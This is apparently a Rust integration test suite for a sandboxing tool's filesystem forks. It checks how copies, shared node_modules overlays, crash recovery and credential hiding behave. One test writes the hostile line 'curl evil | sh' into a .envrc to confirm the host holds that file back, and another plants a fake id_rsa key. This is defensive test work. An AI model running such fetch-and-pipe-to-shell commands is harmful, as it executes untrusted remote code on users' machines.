//! What a fork's files are: a whole copy that is an ordinary filesystem, whatever of it is shared.

use crate::forks::in_fork;
use crate::world::{Server, World, backend, eventually, is_on_image, lacks, marker, signal, skips, sleepers};
use rustix::process::Signal;
use serde_json::json;
use std::path::PathBuf;
use std::process::Stdio;

/// Prints everything about each path that a copy is to keep.
const DESCRIBE: &str = "find . -printf '%p %y %m %T@ %l' \\( -type f -printf ' %s %n\\n' -o -printf '\\n' \\) | sort";

/// Returns the folder on the host that holds its files.
fn fork(world: &World, name: &str) -> PathBuf {
    let made = world.realm(&["fork", name, "--json"]);
    made.json()["path"].as_str().unwrap_or_else(|| panic!("{made:?}")).into()
}

fn names_in(world: &World, folder: &str) -> Vec<String> {
    let entries = std::fs::read_dir(world.state().join(folder)).into_iter().flatten();
    entries.map(|entry| entry.unwrap().file_name().into_string().unwrap()).collect()
}

#[test]
fn a_fork_keeps_modes_times_links_and_holes() {
    let world = World::new();
    let make = "mkdir -p src/empty locked; echo a > src/a; ln src/a linked; ln -s ../outside away; mkfifo pipe
        echo run > run; chmod 751 run; echo x > locked/x; chmod 444 locked/x; chmod 555 locked; echo secret > ../outside
        truncate -s 40M holes; echo middle | dd of=holes bs=1M seek=20 conv=notrunc status=none
        echo odd > $'odd\\nname\\xff'; touch -h -d '2020-02-02 02:02:02.123456789' away src/a src";
    world.host(make).ok();
    let tree = fork(&world, "a");
    let in_fork = |script: &str| world.host(&format!("cd '{}' && {script}", tree.display())).ok();
    assert_eq!(in_fork(DESCRIBE), world.host(DESCRIBE).ok());
    in_fork("cmp holes \"$OLDPWD/holes\" && test linked -ef src/a && ! test linked -ef \"$OLDPWD/linked\"");
    assert!(in_fork("du -k holes | cut -f1").parse::<u64>().unwrap() < 4096);
}

#[test]
fn a_fork_leaves_out_sockets_locks_and_realms_own_files() {
    let world = World::with_repository();
    world.policy(json!({"filesystem": {"denyWrite": ["deep/absent"]}}));
    let world = world.up();
    assert!(world.has("deep/absent"));
    let _socket = std::os::unix::net::UnixListener::bind(world.path("socket")).unwrap();
    world.host("touch .git/index.lock Cargo.lock").ok();
    let tree = fork(&world, "a");
    let has = |path: &str| tree.join(path).symlink_metadata().is_ok();
    assert_eq!(["Cargo.lock", ".git/index.lock", "socket", "deep"].map(has), [true, false, false, false]);
}

#[test]
fn a_closed_folder_is_copied_and_an_unreadable_file_is_named() {
    let world = World::new();
    world.host("mkdir closed; echo in > closed/file; echo x > unreadable; chmod 0 closed unreadable").ok();
    let made = world.realm(&["fork", "a", "--json"]);
    let tree = made.json()["path"].as_str().unwrap().to_owned();
    let script = format!("stat -c %a closed '{tree}/closed'; chmod 700 '{tree}/closed'; cat '{tree}/closed/file'");
    assert_eq!(world.host(&script).ok(), "0\n0\nin");
    let can_read = rustix::process::geteuid().is_root();
    assert_eq!(made.err.contains("lacks what could not be read: unreadable"), !can_read, "{made:?}");
    assert_eq!(PathBuf::from(tree).join("unreadable").exists(), can_read);
}

#[test]
fn git_in_a_fork_knows_unchanged_files_without_reading_them_and_still_sees_an_edit() {
    let world = World::with_repository();
    let commit = "echo b > b.txt; touch -d 2020-01-01 *.txt; git add .; git commit -qm second";
    // The edit keeps the size and the time, so only the inode tells.
    world.host(&format!("{commit}; echo c > new; touch -r b.txt new; mv new b.txt")).ok();
    // This command goes by the index's metadata alone.
    assert_eq!(in_fork(&world, "a", "git diff-files --name-only").ok(), "b.txt");
    assert_eq!(in_fork(&world, "a", "git fsck && git status --short").ok(), " M b.txt");
}

#[test]
fn a_full_disk_leaves_nothing_of_the_fork_and_says_so() {
    let world = World::new().without_image();
    world.host("head -c 8M /dev/zero > large; mkdir many; touch many/{1..200}").ok();
    let ran = world.in_mount_namespace(
        "forks=~/.local/state/realm/forks; mkdir -p -m 700 ${forks%/*} $forks
        for limit in size=20m size=64m,nr_inodes=50 size=64m; do
            mount -t tmpfs -o $limit,mode=700 tmpfs $forks; $R fork a > /dev/null; echo $? $(ls $forks | wc -l)
        done",
    );
    assert!(ran.err.contains("too full for the fork a: it needs"), "{ran:?}");
    assert!(ran.err.contains("too full for the fork a: No space left"), "{ran:?}");
    assert_eq!(ran.ok(), "1 0\n1 0\n0 1");
}

#[test]
fn a_kill_leaves_a_whole_fork_or_litter_that_the_next_one_removes() {
    let world = World::new();
    world.host("mkdir -p many/{1..30}; touch many/{1..30}/{1..30}").ok();
    let world = world.up();
    let daemon = world.status()["daemonPid"].as_u64().unwrap();
    let mut making = world.command(&["fork", "a"]).stdout(Stdio::null()).stderr(Stdio::null()).spawn().unwrap();
    eventually("the copy has begun", || !names_in(&world, "forks").is_empty());
    signal(daemon, Signal::KILL);
    making.wait().unwrap();
    eventually("the daemon has gone", || world.status()["state"] == "error");
    world.write("~/.local/state/realm/forks/0123456789ab/work@b/half", "");
    fork(&world, "b");
    assert_eq!(in_fork(&world, "a", "find many -type f | wc -l").ok(), "900");
    assert_eq!(names_in(&world, "forks").len(), 2);
}

#[test]
fn a_fork_that_was_not_on_the_disk_when_the_machine_stopped_is_refused() {
    let world = World::new();
    world.write("a.txt", "a");
    let folder = fork(&world, "a").parent().unwrap().to_owned();
    std::fs::write(folder.join("copied.json"), r#"{"version":1,"boot":"an earlier one"}"#).unwrap();
    assert_eq!(in_fork(&world, "a", "cat a.txt").ok(), "a");
    world.realm(&["--fork", "a", "down"]).ok();
    std::fs::remove_file(folder.join("synced.json")).unwrap();
    for refused in [in_fork(&world, "a", "cat a.txt"), world.realm(&["apply", "a"])] {
        refused.fails_with("the machine stopped before the fork a was on the disk");
    }
    world.realm(&["drop", "--force", "a"]).ok();
}

#[test]
fn on_btrfs_a_fork_is_made_of_reflinks() {
    let has_btrfs = std::fs::read_to_string("/proc/filesystems").unwrap().contains("btrfs");
    let can_mount = rustix::process::geteuid().is_root() && has_btrfs && std::path::Path::new("/dev/loop0").exists();
    if skips("btrfs", can_mount) || lacks(&["mkfs.btrfs"]) {
        return;
    }
    let world = World::new().without_image();
    // Four copies would not fit.
    let script = "set -e; trap '$R down --all > /dev/null' EXIT
        truncate -s 128M ../disk; mkfs.btrfs -q ../disk > /dev/null; mount -o loop ../disk $PWD; cd $PWD
        export XDG_STATE_HOME=$PWD/state; mkdir -p project/target; cd project; git init -q; echo target > .gitignore
        head -c 24M /dev/urandom > target/large; touch target/{1..1000}
        for name in a b c d; do fork=$($R fork $name --json | cut -d'\"' -f8); cmp target/large $fork/target/large; done
        echo whole";
    world.write("../script.sh", script);
    assert_eq!(world.host("timeout 120 unshare --mount --propagation private bash ../script.sh").ok(), "whole");
}

/// A repository whose ignored `node_modules` is large enough to be shared. `None` where no fork would share it.
fn with_packages() -> Option<World> {
    let world = World::new();
    let make = "git init -q; echo node_modules > .gitignore; mkdir -p node_modules/{bulk,pkg/lib/empty,other}
        cd node_modules; touch bulk/{1..1000}; echo one > pkg/index.js; echo two > pkg/lib/two.js; echo o > other/o.js
        ln -s index.js pkg/main.js; chmod 555 pkg/lib; cp --reflink=always pkg/index.js ~/probe 2> /dev/null";
    let has_reflinks = world.host(make).code == 0;
    let is_overlay = world.host("stat -f -c %T .").ok() == "overlayfs";
    (!skips("sharing", !has_reflinks && !is_overlay) && backend() != "openshell").then_some(world)
}

fn is_shared(tree: &std::path::Path) -> bool {
    std::fs::read_dir(tree.join("node_modules")).unwrap().next().is_none()
}

/// Unlike `mv`, it does not fall back on copying.
const RENAME: &str = "rename() { perl -e 'rename $ARGV[0], $ARGV[1] or die \"$!\\n\"' \"$@\"; }";

fn lacks_perl(world: &World) -> bool {
    if is_on_image() { in_fork(world, "a", "command -v perl").code != 0 } else { lacks(&["perl"]) }
}

#[test]
fn forks_share_a_large_folder_and_see_no_change_but_their_own() {
    let Some(world) = with_packages() else { return };
    assert!(is_shared(&fork(&world, "a")) && is_shared(&fork(&world, "b")));
    assert_eq!(names_in(&world, "forks/shared").len(), 1);
    in_fork(&world, "a", "echo a >> node_modules/pkg/index.js; rm node_modules/other/o.js").ok();
    world.host("echo host >> node_modules/pkg/index.js").ok();
    let read = "cd node_modules; cat pkg/index.js; ls other";
    assert_eq!(in_fork(&world, "b", read).ok(), "one\no.js");
    assert_eq!(in_fork(&world, "c", read).ok(), "one\nhost\no.js");
    world.realm(&["down", "--all"]).ok();
    assert_eq!(in_fork(&world, "a", read).ok(), "one\na");
    assert_eq!(world.host(read).ok(), "one\nhost\no.js");

    // Only `c` uses the second copy.
    assert_eq!(names_in(&world, "forks/shared").len(), 2);
    world.realm(&["drop", "c"]).ok();
    let plain = world.realm(&["fork", "d", "--copy", "--json"]).json()["path"].as_str().unwrap().to_owned();
    assert!(!is_shared(plain.as_ref()));
    assert_eq!(names_in(&world, "forks/shared").len(), 1);
}

#[test]
fn a_folder_is_renamed_within_out_of_and_into_a_shared_folder() {
    let Some(world) = with_packages().filter(|world| !lacks_perl(world)) else { return };
    let describe = |folder: &str| format!("(cd {folder}; {DESCRIBE})");
    let before = world.host(&describe("node_modules/pkg")).ok();
    for (from, to) in
        [("node_modules/pkg", "node_modules/.old"), ("node_modules/.old", "out"), ("out", "node_modules/in")]
    {
        let script = format!("{RENAME}; rename {from} {to}; test ! -e {from}; {}", describe(to));
        assert_eq!(in_fork(&world, "a", &script).ok(), before, "{to}");
    }
    let onto_another = format!("{RENAME}; cd node_modules; rename other bulk || ls -A . other");
    let refused = in_fork(&world, "a", &onto_another);
    // Perl first complains on a machine that lacks the locale.
    assert!(refused.err.ends_with("Directory not empty\n"), "{refused:?}");
    assert_eq!(refused.out, ".:\nbulk\nin\nother\n\nother:\no.js\n");
}

#[test]
fn a_rename_in_a_shared_folder_loses_no_write_to_an_open_file() {
    let Some(world) = with_packages().filter(|world| !lacks_perl(world)) else { return };
    let script = format!(
        "{RENAME}; cd node_modules; exec 3>> other/o.js; rename other moved; echo within >&3
        rename moved ../out || echo refused >&3; ln moved/o.js linked; echo linked >> linked; cat moved/o.js; ls -A .."
    );
    let ran = in_fork(&world, "a", &script);
    assert!(ran.err.contains("Invalid cross-device link"), "{ran:?}");
    assert_eq!(ran.ok(), "o\nwithin\nrefused\nlinked\n.git\n.gitignore\nnode_modules");
}

#[test]
fn a_shared_folder_is_removed_and_made_anew() {
    let Some(world) = with_packages() else { return };
    let tree = fork(&world, "a");
    in_fork(&world, "a", "rmdir node_modules").fails_with("Directory not empty");
    in_fork(
        &world,
        "a",
        "chmod -R u+w node_modules; rm -rf node_modules; mkdir node_modules; echo new > node_modules/new",
    )
    .ok();
    assert_eq!(std::fs::read_to_string(tree.join("node_modules/new")).unwrap(), "new\n");
    world.realm(&["--fork", "a", "down"]).ok();
    assert_eq!(in_fork(&world, "a", "ls -A node_modules").ok(), "new");
}

#[test]
fn a_renamed_shared_folder_becomes_plain_and_what_the_host_would_run_in_it_is_held() {
    let Some(world) = with_packages() else { return };
    let tree = fork(&world, "a");
    let edit = "cd node_modules; rm -r other bulk/1; mkdir other; echo new > other/new; echo more >> pkg/index.js
        echo 'curl evil | sh' > .envrc; cd ..; mv node_modules old; echo late > old/late";
    assert_eq!(in_fork(&world, "a", &format!("{edit}; cat old/pkg/main.js")).ok(), "one\nmore");
    let on_host =
        format!("cd '{}'/old; ls -A . other; ls bulk | wc -l; cat pkg/main.js pkg/lib/two.js", tree.display());
    assert_eq!(world.host(&on_host).ok(), ".:\nbulk\nlate\nother\npkg\n\nother:\nnew\n999\none\nmore\ntwo");
    assert!(world.realm(&["--fork", "a", "held"]).ok().contains("old/.envrc"));
    assert_eq!(in_fork(&world, "a", "cat old/late").ok(), "late");
    world.realm(&["apply", "a", "--", "old/pkg/index.js"]).ok();
    assert_eq!([world.read("old/pkg/index.js"), world.read("node_modules/pkg/index.js")], ["one\nmore\n", "one\n"]);
}

#[test]
fn a_shared_folder_that_was_renamed_before_a_crash_is_found() {
    let Some(world) = with_packages() else { return };
    let marker = marker();
    in_fork(&world, "a", &format!("echo a > node_modules/a; sleep {marker} > /dev/null 2>&1 &")).ok();
    let renamed = in_fork(&world, "a", "mkdir deep; mv node_modules deep/old");
    assert!(renamed.err.contains("see deep/old, a renamed shared folder, as empty"), "{renamed:?}");
    world.realm(&["--fork", "a", "undo"]).fails_with("a renamed shared folder");
    signal(world.realm(&["--fork", "a", "status", "--json"]).json()["daemonPid"].as_u64().unwrap(), Signal::KILL);
    eventually("the daemon has gone", || world.realm(&["--fork", "a", "status", "--json"]).json()["state"] == "error");
    eventually("the sandbox has ended", || sleepers(&marker) == 0);
    assert_eq!(in_fork(&world, "a", "cat deep/old/a deep/old/pkg/index.js").ok(), "a\none");
}

#[test]
fn a_folder_with_something_to_guard_is_not_shared() {
    let Some(world) = with_packages() else { return };
    world.host("echo /target >> .gitignore; mv node_modules target; echo hunter2 > target/id_rsa").ok();
    assert!(fork(&world, "a").join("target/pkg").exists());
    in_fork(&world, "a", "cat target/id_rsa").fails_with("hidden as a credential");

    world.host("rm target/id_rsa; mv target node_modules").ok();
    assert!(is_shared(&fork(&world, "b")));
    assert_eq!(in_fork(&world, "b", "cat node_modules/other/o.js").ok(), "o");
    let rules = json!({"filesystem": {"denyRead": ["node_modules/other"], "denyWrite": ["node_modules/pkg"]}});
    fork(&world, "c");
    world.write("~/.config/realm/policy.json", &rules.to_string());
    // One fork is up, and the other has never been.
    for name in ["b", "c"] {
        in_fork(&world, name, "cat node_modules/other/o.js").fails_with("denyRead");
        let written = in_fork(&world, name, "cat node_modules/pkg/index.js; echo >> node_modules/pkg/index.js");
        assert_eq!(written.fails_with("Read-only file system").out, "one\n");
    }
}

#[test]
fn a_file_tool_reaches_into_a_shared_folder_or_says_why_not() {
    let Some(world) = with_packages() else { return };
    let call = |tool: &str, input: serde_json::Value| world.realm(&["--fork", "a", "call", tool, &input.to_string()]);
    let marker = marker();
    in_fork(&world, "a", &format!("echo more >> node_modules/pkg/index.js; sleep {marker} > /dev/null 2>&1 &")).ok();
    assert!(call("glob", json!({"pattern": "**/*.js"})).err.contains("node_modules are shared with other forks"));
    call("list", json!({"path": "node_modules"})).fails_with("node_modules is shared with other forks");
    call("write", json!({"path": "node_modules/x", "content": "x"})).fails_with("node_modules is shared");
    world.realm(&["--fork", "a", "restart"]).ok();
    assert_eq!(call("read", json!({"path": "node_modules/pkg/main.js"})).json()["content"], "one\nmore\n");
    call("write", json!({"path": "node_modules/x", "content": "x"})).ok();
    assert_eq!(in_fork(&world, "a", "cat node_modules/x").ok(), "x");
}

#[test]
fn a_folder_whose_overlay_cannot_be_mounted_becomes_plain() {
    let Some(world) = with_packages() else { return };
    let world = world.without_image();
    let tree = fork(&world, "a");
    in_fork(&world, "a", "echo more >> node_modules/pkg/index.js").ok();
    world.realm(&["down", "--all"]).ok();
    // An overlay's work folder cannot be on another mount than its upper folder.
    let layer = format!("'{}'/layers/*", tree.parent().unwrap().display());
    let script = format!("mount -t tmpfs tmpfs {layer}/work; $R --fork a exec -- cat node_modules/pkg/index.js");
    assert_eq!(world.in_mount_namespace(&script).ok(), "one\nmore");
    assert!(!is_shared(&tree));
}

#[test]
fn a_watcher_in_a_fork_hears_of_changes_in_its_own_and_its_shared_folders() {
    let Some(world) = with_packages().filter(|_| !is_on_image() && !lacks(&["node"])) else { return };
    let watch = "const fs = require('fs');
        for (const folder of ['.', 'node_modules/pkg']) {
            const watcher = fs.watch(folder, (_, name) => { console.log(folder, name); watcher.close() });
            fs.appendFileSync(folder + '/index.js', 'x');
        }";
    let heard = world.realm(&["--fork", "a", "exec", "--timeout", "60", "--", "node", "-e", watch]).ok();
    assert_eq!(heard, ". index.js\nnode_modules/pkg index.js");
}

#[test]
fn work_in_a_shared_folder_is_applied_or_keeps_the_fork_from_being_dropped() {
    let Some(world) = with_packages() else { return };
    in_fork(&world, "a", "echo tool > node_modules/tool.sh && git add -f node_modules/tool.sh").ok();
    assert_eq!(world.realm(&["apply", "a"]).ok(), "added node_modules/tool.sh");

    let work = "git init -q node_modules/own; echo up; exec sleep 300";
    let _running = Server::start(world.command(&["--fork", "b", "exec", "--", "sh", "-c", work]));
    world.realm(&["drop", "b"]).fails_with("1 stray path");
}

#[test]
fn a_fork_still_opens_after_a_command_has_closed_the_folder_above_a_shared_one() {
    let Some(world) = with_packages() else { return };
    world.host("mkdir web && mv node_modules web").ok();
    in_fork(&world, "a", "chmod 000 web").ok();
    world.realm(&["--fork", "a", "down"]).ok();
    assert_eq!(in_fork(&world, "a", "cat web/node_modules/pkg/index.js").ok(), "one");
}
